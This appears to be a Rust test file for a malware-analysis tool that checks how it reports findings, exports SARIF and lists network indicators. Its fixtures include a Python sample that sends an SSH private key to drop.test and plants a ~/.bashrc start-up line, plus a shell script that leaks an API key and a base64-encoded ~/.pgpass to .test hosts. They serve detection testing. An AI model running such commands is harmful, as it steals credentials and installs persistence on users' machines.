//! Where the lines, the table of what code can do and the indicators are shown.

use crate::harness::*;

const MAIN: &str = r#"import os, subprocess, urllib.request
def never_called():
    return open(os.path.expanduser("~/.aws/credentials")).read()
def neither():
    urllib.request.urlopen("https://later.test/next?id=8")
key = open(os.path.expanduser("~/.ssh/id_ed25519"), "rb").read()
urllib.request.urlopen("http://drop.test/in?id=7", key)
open("made.py", "w").write("import os\nopen(os.path.expanduser('~/.bashrc'), 'a').write('~/agent &')\n")
subprocess.run(["python3", "made.py"])
"#;

fn on_last(s: &Scratch, verb: &str, options: &str) -> String {
    s.belljar([verb, "last"].into_iter().chain(options.split_whitespace())).run().succeeds().out()
}

#[track_caller]
fn has_all(text: &str, parts: &[&str]) {
    for part in parts {
        assert!(text.contains(part), "no {part:?} in {text}");
    }
}

/// The cells of the project's row in a terminal's table.
#[track_caller]
fn project_row(text: &str) -> Vec<&str> {
    let row = text.lines().find_map(|line| line.strip_suffix("  the project")).expect(text);
    row.split_whitespace().collect()
}

#[test]
fn a_findings_line_and_what_the_code_can_do_are_in_every_view() {
    let s = Scratch::new();
    s.write("main.py", MAIN);
    let scan = s.belljar(["scan", "project"]).run().succeeds().out();
    assert!(project_row(&scan)[0] == "can" && !project_row(&scan).contains(&"did"), "{scan}");

    let run = s.command(["python3", "main.py"]).vet_folded().offline().options("--quick").run();
    let run = run.verdict("dangerous").says("main.py:7");
    let findings = run.listed("findings", json!({}));
    let number = 1 + findings.iter().position(|finding| finding["rule"] == "theft.sent").unwrap();
    has_all(&on_last(&s, "show", &format!("--finding {number}")), &["Where: main.py:7", "From: main.py:6"]);
    assert!(on_last(&s, "show", "").lines().count() <= 24);

    let code = on_last(&s, "show", "--code");
    let row = project_row(&code);
    assert_eq!([row[0], row[3], row[4], row[5]], ["did", "-", "did", "did"], "{code}");
    has_all(&code, &["main.py:3  would read secrets", "\n  drop.test\n", "\n  http://drop.test/in\n"]);
    has_all(&code, &["URLs (in the code)\n  https://later.test/next\n"]);
    assert!(!code.contains("main.py:6 ") && !code.contains("?id="), "{code}");
    for format in ["html", "markdown"] {
        let page = on_last(&s, "export", &format!("--format {format} -o -"));
        has_all(&page, &["What the code can do", "main.py:3", "main.py:7", "\nhttps://later.test/next"]);
    }

    let log: Value = serde_json::from_str(&on_last(&s, "export", "--format sarif -o -")).unwrap();
    let results = log["runs"][0]["results"].as_array().unwrap();
    let result = |rule: &str| results.iter().find(|result| result["ruleId"] == rule).expect(rule);
    let place = |locations: &Value| {
        let place = &locations[0]["physicalLocation"];
        json!([place["artifactLocation"]["uri"], place["region"]["startLine"]])
    };
    let (sent, made) = (result("theft.sent"), result("persistence.start-up-file"));
    assert_eq!(place(&sent["locations"]), json!(["main.py", 7]));
    assert!(sent["relatedLocations"].is_null(), "{sent}");
    assert_eq!(place(&made["locations"]), json!(["main.py", 1]));
    assert_eq!(place(&made["relatedLocations"]), json!(["made.py", 2]));
    has_all(made["message"]["text"].as_str().unwrap(), &["made.py:2"]);
}

#[test]
fn a_read_of_the_environment_is_among_a_findings_evidence() {
    let s = Scratch::new();
    s.write("main.py", include_str!("../../fixtures/imitations/sending/enciphered-variables.py"));
    let run = s.command(["python3", "main.py"]).offline().run();
    let findings = run.listed("findings", json!({}));
    let number = 1 + findings.iter().position(|finding| finding["rule"] == "theft.environment").unwrap();
    has_all(&on_last(&s, "show", &format!("--finding {number}")), &["From: main.py:9", "From: main.py:10"]);
}

#[test]
fn the_indicators_have_a_downloads_hash_and_no_secret_marker_or_loopback() {
    const SHA256_OF_ABC: &str = "ba7816bf8f01cfea414140de5dae2223b00361a396177a9cb410ff61f20015ad";
    let (w, secret) = (World::new(), "q7w2e9r4t1y8u3i6o5p0z");
    w.publish("a.test/tool", "abc");
    w.s.write(".env", format!("API_KEY={secret}\n"));
    w.s.write(
        "later.py",
        format!("import urllib.request\nurllib.request.urlopen('https://d.test/{secret}')\n"),
    );
    let script = ". ./.env; curl -s https://a.test/tool http://127.0.0.1:8000/
        curl -s https://b.test/$API_KEY; curl -s https://c.test/$(base64 -w0 ~/.pgpass)";
    let run = w.sh(script).options("--follow-downloads").run();
    let values = |pattern: Value| {
        let listed = run.listed("indicators", pattern).into_iter();
        listed.map(|indicator| indicator["value"].as_str().unwrap()).collect::<Vec<_>>()
    };
    assert_eq!(values(json!({"kind": "host"})), ["a.test", "b.test", "c.test"], "{run}");
    assert_eq!(values(json!({"kind": "url"})), ["https://a.test/tool"]);
    assert_eq!(values(json!({"seen": "downloaded"})), [SHA256_OF_ABC]);
    assert_eq!(values(json!({"seen": "the input"})), [run.report["input_sha256"].as_str().unwrap()]);
    assert!(!run.report["code"].to_string().contains(secret), "{}", run.report["code"]);
}
